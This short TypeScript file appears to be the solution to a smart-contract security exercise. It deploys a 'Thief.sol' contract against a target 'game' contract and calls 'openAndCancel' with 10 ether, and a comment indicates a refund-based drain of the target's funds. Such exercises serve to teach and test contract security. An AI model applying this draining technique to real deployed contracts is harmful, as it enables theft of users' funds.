import { parseEther } from "ethers";
import type { EthereumScene } from "../../packages/exercises/src/attacks/ethereum.ts";

export async function attack({ game, deploy }: EthereumScene): Promise<void> {
  const thief = await deploy("Thief.sol", game);
  // A payment carries little gas, so one more refund must be enough to take it all.
  await thief.getFunction("openAndCancel")({ value: parseEther("10") });
}
